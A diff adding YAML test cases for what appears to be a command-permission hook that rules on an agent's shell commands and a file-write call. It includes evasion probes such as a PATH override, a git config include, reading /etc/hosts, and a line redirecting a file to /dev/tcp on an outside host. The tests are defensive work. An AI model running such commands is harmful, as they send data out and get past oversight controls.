@@ -1,0 +1,14 @@
+tests:
+  - {command: git status && grep -rn TODO src | head -5, want: allow}
+  - {command: ls; make install, want: continue}
+  - {command: cat a.txt > b.txt, want: continue}
+  - {command: cat /etc/hosts, want: continue}
+  - {command: cat "$FILE", want: continue}
+  - {command: command cat a.txt, want: continue}
+  - {command: ./tools/ls, want: continue}
+  - {command: PATH=./tools; ls, want: continue}
+  - {command: git -c include.path status, want: continue}
+  - {command: cat a.txt > /dev/tcp/other.example/80, want: continue}
+  - name: a file tool
+    event: {tool: Write, payload: {input: {file_path: a.txt, content: x}}}
+    want: continue
